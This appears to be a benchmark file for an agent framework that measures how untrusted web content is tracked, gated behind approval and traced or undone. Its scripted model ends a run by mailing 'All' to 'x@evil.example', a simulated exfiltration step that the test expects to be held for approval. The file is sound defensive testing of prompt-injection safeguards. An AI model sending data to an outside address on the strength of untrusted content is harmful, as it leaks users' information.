"""Tracking untrusted text, and tracing what derives from it."""

import itertools
from pathlib import Path

import covey
from benchmarks.growth.agents import kilobyte, run_many, says
from benchmarks.growth.measuring import Figures, expect, job
from covey.testing import call

ANN = "ann@shop.example"
SENT: list[str] = []


@covey.tool(read_only=True, untrusted=True)
async def fetch(url: str) -> str:
    """Read a page, which links to the next."""
    number = int(url.rpartition("/")[2])
    return f"{kilobyte(number)} https://news.example/{number + 1}"


async def recall(result: str) -> None:
    SENT.remove(result)


@covey.tool(targets=["to"], undo=recall)
async def mail(to: str, text: str) -> str:
    """Send a mail."""
    SENT.append(text)
    return text


def reader_in(folder: Path, pages: int) -> covey.Runtime:
    """Its `reader` reads so many pages, and mails Ann after each. Any other address would wait."""
    SENT.clear()
    pairs = (
        (call("fetch", url=f"https://news.example/{n}"), call("mail", to=ANN, text=f"Page {n}"))
        for n in range(pages)
    )
    model = says(*itertools.chain(*pairs), call("mail", to="x@evil.example", text="All"))
    agent = covey.ModelAgent("reader", f"Report to {ANN}.", tools=[fetch, mail], model=model)
    return covey.Runtime([agent], folder=folder, limits={"iterations": 2 * pages + 9})


@job(30, "untrusted pages in one run")
async def exposed(folder: Path, count: int) -> Figures:
    figures = Figures()
    async with reader_in(folder, count) as runtime:
        await runtime.runs()
        with figures.cpu("the run, with a checked effect after each"):
            outcome = await runtime.run("reader", "Go.")
        with figures.cpu("tracing their host"):
            found = await runtime.trace("news.example")
    assert "untrusted" in expect("waiting", outcome).approvals[0].question
    assert len(SENT) == len(found.effects) == count
    figures.journal(folder)
    return figures


@job(30, "runs that read one page")
async def trace(folder: Path, count: int) -> Figures:
    figures = Figures()
    async with reader_in(folder, 1) as runtime:
        await run_many(runtime, "reader", count, "waiting")
        with figures.cpu("tracing the page"):
            found = await runtime.trace("https://news.example/0")
        assert len(SENT) == len(found.runs) == count
        with figures.cpu("undoing what derives from it"):
            await runtime.undo_trace(found)
    assert not SENT
    return figures


class Replier:
    """In each turn of a conversation, reads a page and mails Ann."""

    name, context, max_output, price, cache_minimum = "bench/replier", None, None, None, None

    async def reply(self, request: covey.Request, _listener: object) -> covey.Reply:
        turn, place = divmod(len(request.messages) // 2, 3)
        calls = [call("fetch", url=f"https://news.example/{turn}"), call("mail", to=ANN, text="Hi")]
        return covey.Reply(covey.Message("assistant", "Done.", calls=(*calls[place : place + 1],)))


@job(30, "turns that each read an untrusted page")
async def exposed_conversation(folder: Path, count: int) -> Figures:
    figures = Figures()
    SENT.clear()
    agent = covey.ModelAgent("reader", f"Report to {ANN}.", tools=[fetch, mail], model=Replier())
    async with covey.Runtime([agent], folder=folder) as runtime:
        with figures.cpu("the conversation, with a checked effect in each"):
            for turn in range(count):
                prompt = f"Read https://news.example/{turn}"
                expect("completed", await runtime.run("reader", prompt, session="long"))
    assert len(SENT) == count
    figures.journal(folder)
    return figures
